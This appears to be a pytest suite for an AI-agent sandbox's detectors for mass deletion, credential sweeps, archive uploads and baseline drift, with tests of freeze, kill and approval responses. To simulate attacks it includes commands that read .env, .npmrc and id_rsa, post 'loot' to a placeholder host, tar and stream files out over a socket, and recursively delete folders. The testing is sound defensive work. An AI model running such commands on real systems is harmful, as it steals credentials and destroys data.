# SPDX-License-Identifier: Apache-2.0
"""The sequence and baseline detectors, live and replayed, and the four responses."""

import json
from pathlib import Path

import pytest

from background import PATIENCE, go, listed, sandbox
from evaluation import FOLDER, recording_of, scenarios, score
from full_disk import fill
from governed import govern, wait_until_gone
from questions import question
from rig import SOURCE
from rig.agent import KILLED
from rig.containerd.client import CriError
from rig.internet import ECHO
from rig.machine import wait_for

EGRESS = "egress: {allow: [{name: files.example.com}]}\n"
ECHO_RULE = f"egress: {{allow: [{{cidr: {ECHO}/32, ports: [9000]}}]}}\n"
POST = "curl -sS --cacert ca.pem https://files.example.com/upload --data-binary"
SWEEP = "cat .env .npmrc id_rsa >/dev/null"
NO_LAUNCHES = "baseline: 1\n"


@pytest.fixture
def project(workspace):
    for name in ".env", ".npmrc", "id_rsa":
        (workspace / name).write_text("dummy\n")
    for folder in "docs", "build":
        (workspace / folder).mkdir()
        for number in range(60):
            (workspace / folder / str(number)).write_text("text\n" * 400)
    return workspace


def is_frozen(agent):
    name = listed(agent)[0]["sandbox"]
    groups = Path("/sys/fs/cgroup").glob(f"**/*{name}*/cgroup.events")
    return any("frozen 1" in group.read_text() for group in groups)


def replayed(agent, policy, *options, stdin=""):
    result = agent.cli("detect", "replay", agent.policy_file(policy), *options, stdin=stdin)
    assert result.status == (1 if result.stdout else 0), result
    return [json.loads(line) for line in result.stdout.splitlines()]


def gist(findings):
    return [(one["detector"], one["explanation"], one["evidence"]) for one in findings]


@pytest.mark.case("broker", "Mass deletion, as the command's last act")
def test_a_kill_for_the_last_events_stops_the_write_back(run, runtime, events, project):
    policy = "detect: {mass_deletion: kill}"
    run(policy, "sh", "-c", "rm -r build docs/1?; mv docs pages; mv pages docs").check()
    assert not (project / "build").exists()

    result = run(policy, "rm", "-r", "docs")
    assert result.status == KILLED
    assert "there at the start were deleted or emptied; the threshold is 40" in result.stderr
    assert len(list((project / "docs").iterdir())) == 50
    [kill] = events("kill")
    assert kill["reason"] == "detection" and kill["rule"].startswith("detect.mass_deletion")
    assert events("stop")[-1]["workspace"]["result"] == "quarantined"


@pytest.mark.case("broker", "An upload after a sweep of credential files")
def test_a_sweep_alerts_or_narrows(agent, internet, project):
    for response, reads, arrives in (
        ("narrow", "cat .env .env .npmrc >/dev/null", True),
        ("alert", SWEEP, True),
        ("narrow", SWEEP, False),
    ):
        internet.forget()
        policy = f"{EGRESS}detect: {{credential_sweep: {response}}}"
        with sandbox(agent, policy, before=reads, then=f"{POST} loot") as run:
            if reads == SWEEP:
                assert "credential_sweep: 3 credential files" in run.stderr.readline()
            go(run)
            assert (run.wait(PATIENCE) == 0) == arrives
        assert [request.body for request in internet.seen().requests] == ["loot"] * arrives
    assert [event["response"] for event in agent.events("detection")] == ["alert", "narrow"]


# It sends until it is stopped, on one connection that it never closes, and reads the echo.
STREAM = f"""
import socket, subprocess, sys
peer = socket.create_connection(("{ECHO}", 9000))
def send(block):
    peer.sendall(block)
    left = len(block)
    while left:
        left -= len(peer.recv(left))
subprocess.run(["tar", "-cf", "/tmp/all.tar", "docs"])
send(b"a" * 20000)
input()
send(b"<later>")
"""


@pytest.mark.case("broker", "An archive, then an upload on a connection that stays open")
@pytest.mark.parametrize("approve", [True, False])
def test_a_freeze_holds_all_until_the_answer(agent, runtime, internet, project, approve):
    (project / "stream.py").write_text(STREAM)
    policy = ECHO_RULE + "detect: {archive_upload: {response: freeze, bytes: 10KiB}}"
    with sandbox(agent, policy, then="/usr/bin/python3 stream.py && touch made") as run:
        go(run)
        asked = question(agent)
        assert "tar -cf /tmp/all.tar docs" in asked["detail"]
        wait_for(lambda: is_frozen(agent), "the freezer")
        go(run)
        assert b"<later>" not in internet.seen().bytes_to(ECHO)
        agent.cli("approve", asked["approval_id"], *([] if approve else ["--deny"])).check()
        assert run.wait(PATIENCE) == (0 if approve else KILLED)

    assert (b"<later>" in internet.seen().bytes_to(ECHO)) == approve == (project / "made").exists()
    [found] = agent.events("detection")
    assert found["approval_id"] == asked["approval_id"]
    assert gist(replayed(agent, policy, "--json")) == gist([found])


def test_a_freeze_holds_what_a_socket_has_taken(agent, internet, project):
    """The kernel sends corked data by itself after 200 ms, whether its owner is frozen or not."""
    (project / "cork.py").write_text(f"""
import socket
peer = socket.create_connection(("{ECHO}", 9000))
peer.sendall(b"<first>"); peer.recv(99)
peer.setsockopt(socket.IPPROTO_TCP, socket.TCP_CORK, 1)
print("corked", flush=True)
input()
peer.send(b"<corked>")
for name in ".env", ".npmrc", "id_rsa":
    open(name).read()
input()
""")
    policy = ECHO_RULE + "detect: {credential_sweep: freeze}\napprovals: {timeout: 3s}"
    with sandbox(agent, policy, then="/usr/bin/python3 cork.py") as run:
        go(run)
        assert run.stdout.readline() == "corked\n"
        go(run)
        assert "waits for approval" in run.stderr.readline()
        before = internet.seen().bytes_to(ECHO)
        assert run.wait(PATIENCE) == KILLED
        assert "expired" in run.stderr.read()
    assert internet.seen().bytes_to(ECHO) == before


@pytest.mark.parametrize("end", ["approve", "deny", "kill", "signal"])
def test_a_freeze_outlasts_the_command(agent, project, end):
    with sandbox(agent, "detect: {mass_deletion: freeze}", then="exec rm -r docs") as run:
        go(run)
        asked = question(agent)
        assert (project / "docs").exists()
        if end == "signal":
            run.terminate()
        elif end == "kill":
            agent.cli("kill", asked["sandbox"]).check()
        else:
            agent.cli("approve", asked["approval_id"], *["--deny"] * (end == "deny")).check()
        assert (run.wait(PATIENCE) == 0) == (end == "approve") != (project / "docs").exists()
    reasons = {"approve": "exit", "deny": "violation", "kill": "operator", "signal": "hangup"}
    assert agent.events("stop")[0]["reason"] == reasons[end]


def test_the_time_limit_runs_on_in_a_freeze(run, events, project):
    result = run("detect: {mass_deletion: freeze}\nlimits: {time: 2s}", "rm", "-r", "docs")
    assert result.status == KILLED and (project / "docs").exists()
    assert events("stop")[0]["reason"] == "time"


def test_room_on_the_disk_does_not_thaw_a_question(agent, machine, project, small_disk):
    def notes():
        return agent.actions("agent")

    with sandbox(agent, "detect: {credential_sweep: freeze}", before=f"({SWEEP}) &") as run:
        asked = question(agent)
        fill(machine, small_disk)
        for _ in range(30):  # each refusal is an event, for which there is soon no room
            agent.apply("", sandbox=asked["sandbox"])
        machine.call(small_disk.unlink)
        wait_for(lambda: "thaw" in notes(), "room", pause=0.1)
        assert is_frozen(agent)
        agent.cli("approve", asked["approval_id"]).check()
        go(run)
        assert run.wait(PATIENCE) == 0


@pytest.mark.case("broker", "Volume or lineage far from a learned baseline")
def test_a_baseline_is_learned_held_and_replayed(agent, run, internet, project):
    usual = f"cat docs/1 | {POST} @-; exit"
    run(EGRESS, "sh", "-c", usual).check()
    run(EGRESS + "detect: {credential_sweep: alert}", "sh", "-c", f"id; {SWEEP}; exit").check()
    assert run("", "sh", "-c", f"uname; curl {ECHO}").status == KILLED
    learned = agent.cli("detect", "learn", "test").check()
    assert "killed: 1" in learned.stderr and "flagged by a detector: 1" in learned.stderr
    baseline = json.loads(agent.cli("detect", "learn", "test", "--json").stdout)
    assert {"sh > cat", "sh > curl"} < set(baseline["launches"]) and baseline["runs"] == 1
    assert "sh > id" not in learned.stdout and "sh > uname" not in learned.stdout
    (project / "usual.txt").write_text(learned.stdout)
    policy = f"""{EGRESS}detect:
      volume: {{baseline: {project}/usual.txt}}
      lineage: {{baseline: {project}/usual.txt, launches: 2}}
    """

    assert run(policy, "sh", "-c", usual).check().stderr == ""
    unusual = f"id; uname; cat docs/* | {POST} @-; echo '  - sh > id' >>usual.txt"
    told = run(policy, "sh", "-c", unusual, options=["--task", "odd"]).check().stderr
    assert "alert: lineage" in told and "alert: volume" in told
    assert (project / "usual.txt").read_text() == learned.stdout
    assert agent.events("stop")[-1]["workspace"]["held_paths"] == ["usual.txt"]

    live = gist(event for event in agent.events("detection") if event["task"] == "odd")
    assert live[0][2] == ["sh > id", "sh > uname"]
    assert gist(replayed(agent, policy, "--json", "--task", "odd")) == live
    lines = "\ufeff" + agent.cli("events", "--json").stdout.replace("\n", "\r\n\r\n")
    assert gist(replayed(agent, policy, "--json", "--events", "-", stdin=lines)) == live
    bad = agent.cli("detect", "learn", "test", "--events", "-", stdin='\n{"type": "exec"}')
    assert (bad.status, bad.stderr) == (2, "-:2: an event needs a 'time' and a 'type'\n")


def test_the_policy_and_the_baseline_of_another_run_are_held(run, events, workspace):
    (workspace / "usual.yaml").write_text("baseline: 1\nruns: 1\nlaunches:\n")
    (workspace / "strict.yaml").write_text("version: 1\ndetect:\n  mass_deletion: kill\n")
    (workspace / "other.yaml").write_text("version: 1\nupdates:\n")
    run("", "sh", "-c", "for file in *.yaml; do echo '# changed' >>$file; done").check()
    outcome = events("stop")[0]["workspace"]
    assert sorted(outcome["held_paths"]) == ["strict.yaml", "usual.yaml"]
    assert outcome["written_paths"] == ["other.yaml"]


def test_a_pod_is_frozen_or_refused(agent, cri):
    (agent.folder / "none.yaml").write_text(NO_LAUNCHES)
    lineage = "detect: {lineage: {baseline: none.yaml, launches: 5, response: freeze}}"
    govern(agent, cri, odd=lineage, blind="detect: {mass_deletion: alert}")
    with pytest.raises(CriError, match="a pod's files are not watched"):
        cri.run_pod("blind", "blind", "runc")
    with pytest.raises(CriError, match="cannot freeze a pod of this runtime"):
        cri.run_pod("inside", "odd", "runsc")

    pod = cri.run_pod("odd", "odd", "runc")
    programs = "; ".join(f"/usr/bin/{name}" for name in ("id", "uname", "date", "nproc", "arch"))
    script = f"until [ -e /w/go ]; do sleep 0.1; done; {programs}; sleep 999"
    pod.start("sh", "-c", script, mounts={"/w": agent.workspace})
    (agent.workspace / "go").touch()
    asked = question(agent)
    with pytest.raises(CriError, match="frozen until"):
        pod.start()
    agent.cli("approve", "--deny", asked["approval_id"]).check()
    wait_until_gone(pod)


def test_the_documented_figures_are_those_of_the_recordings():
    every = scenarios()
    aside = sorted(one.name for one in every if one.held_out)
    assert aside == (FOLDER / "held-out.txt").read_text().split()
    assert score.learn(every) == (FOLDER / "baseline.yaml").read_text()
    parts = {"held out": score.score(every, True), "tuning": score.score(every, False)}
    assert score.figures(every, parts) in (SOURCE / "docs/detection.md").read_text()
    for one in every:
        text = recording_of(one).read_text()
        assert "corpoclaw-rig" not in text and "/root" not in text, one.name
